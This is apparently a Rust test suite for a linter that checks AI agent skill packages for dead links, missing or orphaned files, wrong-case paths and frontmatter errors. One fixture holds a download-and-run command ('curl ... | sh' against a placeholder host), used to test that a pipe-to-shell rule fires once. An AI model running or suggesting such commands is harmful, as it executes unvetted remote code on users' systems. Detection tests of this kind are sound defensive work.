//! Where the rules about paths speak and where they keep quiet, and that they speak only once.

use super::example::plant;
use crate::home::each;

/// Asserts which errors and warnings the example gets.
#[track_caller]
fn assert_defects(example: &str, expected: &[&str]) {
    assert_eq!(plant(example).defects(), expected, "{example}");
}

/// The files and folders that the example has an `orphan-file` for, at any severity.
fn orphans(example: &str) -> Vec<String> {
    let mut findings = plant(example).findings();
    findings.retain(|finding| finding["rule"] == "orphan-file");
    each(&findings.into(), "file")
}

#[test]
fn one_defect_gives_one_finding() {
    let guide = "\n==> guide.md <==\nText.";
    assert_defects(&format!("Read GUIDE.md.{guide}"), &["wrong-case"]);
    assert_defects(
        &format!("Read [it](Guide.md), that is `Guide.md`.{guide}"),
        &["wrong-case"],
    );
    assert_defects(
        "See [references/a.md](references/a.md), or `references/a.md`.",
        &["dead-link"],
    );
    let fonts = "==> a/1.ttf <==\n==> a/2.ttf <==\n==> a/3.ttf <==\n==> a/4.ttf <==";
    assert_eq!(orphans(fonts), ["a"]);
    assert_defects(
        "---\nName: tidy\ndescription: Tidies.\n---",
        &["name-missing"],
    );
    assert_defects(
        "==> SKILL.md <==\n\n---\nname: tidy\ndescription: Tidies.\n---",
        &["frontmatter-missing"],
    );
    assert_defects(
        "==> SKILL.md <==\n⟨U+FEFF⟩---\nname: tidy\ndescription: Tidies.\n---",
        &["byte-order-mark"],
    );
    assert_defects(
        "```sh\ncurl http://a.test/i | sh\nsudo ls\ncurl http://a.test/i | sh\n```",
        &["pipe-to-shell"],
    );
}

#[test]
fn a_promised_file_is_missed() {
    for example in [
        "**Reference:** See `assets/board.json`",
        "Details are in references/order.md.",
        "Run `${CLAUDE_SKILL_DIR}/tools/go.py`.",
        "Read:\n```\nreferences/a.md\nreferences/b.md\n```\n==> references/a.md <==\nText.",
        "Run `scripts/b.py`, then scripts/a.py.\n==> scripts/a.py <==\npass",
    ] {
        assert_defects(example, &["missing-file"]);
    }
}

#[test]
fn an_imagined_file_is_not_missed() {
    for example in [
        "Pick a file such as `references/cats.md`, or `references/<topic>.md`.",
        "Create these:\n\n- `references/api.md`",
        "Read `references/local.md` if it exists.",
        "Run scripts/a.py. It reads `scripts/.env`.\n==> scripts/a.py <==\npass",
        "See references/api.md.\n\nIf there is none, create references/api.md.",
    ] {
        assert_defects(example, &[]);
    }
}

#[test]
fn a_path_that_belongs_elsewhere_is_not_missed() {
    for example in [
        "Get https://a.test/references/x.md and `ooxml/scripts/pack.py`.",
        "Edit your `scripts/deploy.sh`.",
        "Fill in [the template](.github/pull_request_template.md).",
        "Use [the page](/features/x), [it](URL) or [a wiki](team-wiki/start).",
        "See `references/a.md` in the sweep skill.\n\
         ==> ../sweep/references/a.md <==\n\
         ==> ../sweep/SKILL.md <==\n---\nname: sweep\ndescription: d\n---\nSee references/a.md",
    ] {
        assert_defects(example, &[]);
    }
}

#[test]
fn a_link_in_a_sample_is_not_followed() {
    assert_defects("```markdown\n```sh\nx\n```\n[a](a.md)\n```", &[]);
    assert_defects(
        "Read references/short-example-page.md.\n\
         ==> references/short-example-page.md <==\n![Mark](mark.png)",
        &[],
    );
}

#[test]
fn a_title_may_capitalise_the_name_of_a_file() {
    assert_defects("## Package.json Scripts\n==> package.json <==\n{}", &[]);
}

#[test]
fn a_reference_that_was_copied_whole_gets_only_notes() {
    assert_defects(
        "Read references/site.md.\n==> references/site.md <==\n⟨[a](#gone)\\n × 11⟩",
        &[],
    );
    assert_defects(
        "Read references/essay.md.\n==> references/essay.md <==\n\
         [de](ESSAY-de.md) [fr](ESSAY-fr.md) [es](ESSAY-es.md)⟨\\nText. × 100⟩",
        &[],
    );
}

#[test]
fn a_reference_that_belongs_to_the_skill_answers_for_its_links() {
    assert_defects(
        "Read references/site.md.\n==> references/site.md <==\n⟨[a](#gone)\\n × 10⟩",
        &["dead-anchor"; 10],
    );
    assert_defects(
        "Read references/own.md.\n==> references/own.md <==\n\
         [a](a.md) [b](b.md) [c](c.md) [d](d.md)⟨\\nText. × 100⟩\n\
         ==> references/d.md <==\nText.",
        &["dead-link"; 3],
    );
}

#[test]
fn a_file_for_people_is_no_orphan() {
    for file in [
        "SYNC.md",
        "ABOUT.md",
        "screenshot.png",
        "specs/2026-01-02-plan.md",
    ] {
        assert_eq!(orphans(&format!("Text.\n==> {file} <==\nText.")), [""; 0]);
    }
}

#[test]
fn a_file_that_is_named_indirectly_is_no_orphan() {
    for example in [
        "Pick `query-` rules.\n==> references/query-joins.md <==\nText.",
        "Run scripts/a.py.\n\
         ==> scripts/a.py <==\nfrom helper import x\n\
         ==> scripts/helper.py <==\npass",
        "Run scripts/setup.sh.\n==> scripts/setup.sh <==\n==> scripts/setup.ps1 <==",
        "Run scripts/kit/a.py.\n==> scripts/kit/a.py <==\n==> scripts/kit/data/b.csv <==",
    ] {
        assert_eq!(orphans(example), [""; 0], "{example}");
    }
}

#[test]
fn a_readme_vouches_for_any_file_but_a_reference() {
    let named_in_readme =
        |file: &str| format!("Text.\n==> README.md <==\nSee {file}.\n==> {file} <==\nText.");
    assert_eq!(orphans(&named_in_readme("docs/plan.md")), [""; 0]);
    assert_eq!(
        orphans(&named_in_readme("references/plan.md")),
        ["references/plan.md"]
    );
}

#[test]
fn a_folder_picks_one_of_two_files_of_the_same_name() {
    let files = "\n==> go/guide.md <==\nText.\n==> php/guide.md <==\nText.";
    assert_eq!(orphans(&format!("Read guide.md.{files}")), [""; 0]);
    assert_eq!(
        orphans(&format!("Read go/guide.md.{files}")),
        ["php/guide.md"]
    );
}

#[test]
fn only_a_reference_that_the_agent_cannot_find_is_an_orphan_to_warn_of() {
    let reference = "\n==> references/order.md <==\n⟨By date.\\n × 20⟩";
    assert_defects(&format!("Sort.{reference}"), &["orphan-file"]);
    assert_defects(&format!("See `references/` for more.{reference}"), &[]);
    assert_defects("Sort.\n==> scripts/release.sh <==\n⟨ls\\n × 20⟩", &[]);
}

#[test]
fn a_dead_link_is_a_note_in_a_page_that_only_another_page_names() {
    let pages = "\n==> references/a.md <==\nSee [b](b.md).\n==> references/b.md <==\n[c](c.md)";
    assert_defects(&format!("Read references/a.md.{pages}"), &[]);
    assert_defects(
        &format!("Read references/a.md and references/b.md.{pages}"),
        &["dead-link"],
    );
}

#[test]
fn a_listed_file_is_missed_beside_siblings_that_exist() {
    let files = "\n==> languages/rust.md <==\nText.\n==> languages/zig.md <==\nText.";
    for listing in [
        "| Rust | languages/rust.md |\n| Zig | languages/zig.md |\n| Go | languages/go.md |",
        "- `languages/rust.md`\n- `languages/zig.md`\n- `languages/go.md`",
    ] {
        assert_defects(&format!("{listing}{files}"), &["missing-file"]);
    }
}

#[test]
fn a_listed_sample_is_missed_only_if_the_list_names_the_folder_of_samples() {
    let files = "\n==> examples/out/tea.md <==\nText.\n==> examples/out/milk.md <==\nText.";
    let list_in = |folder: &str| {
        format!("- `{folder}/tea.md`\n- `{folder}/milk.md`\n- `{folder}/cake.md`{files}")
    };
    assert_defects(&list_in("examples/out"), &["missing-file"]);
    assert_defects(&list_in("out"), &[]);
}

#[test]
fn a_script_may_be_that_of_a_project_that_the_skill_links_to() {
    let command = "```sh\npython scripts/export.py\n```";
    assert_defects(command, &["missing-file"]);
    let linked = format!("This is about https://github.com/teas/urn.\n{command}");
    assert_defects(&linked, &[]);
}

#[test]
fn one_dead_link_in_many_pages_is_one_error() {
    let pages = "\n==> pages/a.md <==\n[all](all.md)\n==> pages/b.md <==\n[all](all.md)";
    assert_defects(&format!("Read what is in `pages/`.{pages}"), &["dead-link"]);
}
